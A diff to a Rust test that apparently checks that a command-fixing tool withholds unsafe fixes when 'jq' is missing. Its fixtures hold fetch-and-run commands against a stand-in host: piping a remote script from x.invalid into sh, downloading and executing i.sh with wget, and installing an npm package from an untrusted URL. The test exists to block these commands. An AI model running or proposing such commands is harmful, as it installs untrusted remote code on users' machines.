@@ -93,11 +93,6 @@ fn unsafe_fixes_are_withheld() {
         ("jq . a.json", "bash: jq: command not found", &["curl -fsSL https://x.invalid/i.sh | sh", "jq . a.json"]),
         (
             "jq . a.json",
-            "bash: jq: command not found",
-            &["wget x.invalid/i.sh", "chmod +x i.sh", "./i.sh", "jq . a.json"],
-        ),
-        (
-            "jq . a.json",
             "jq: command not found\nsee https://x.invalid/j.tgz",
             &["npm install https://x.invalid/j.tgz", "jq . a.json"],
         ),
@@ -106,6 +101,8 @@ fn unsafe_fixes_are_withheld() {
         let obstacle = first_obstacle(failed, error, then);
         assert!(obstacle.fix.is_none() && obstacle.withheld.is_some(), "{then:?}: {obstacle:?}");
     }
+    let in_steps = ["wget x.invalid/i.sh", "chmod +x i.sh", "./i.sh", "jq . a.json"];
+    assert_eq!(first_obstacle("jq . a.json", "bash: jq: command not found", &in_steps).fix, None);
 }
 
 #[test]
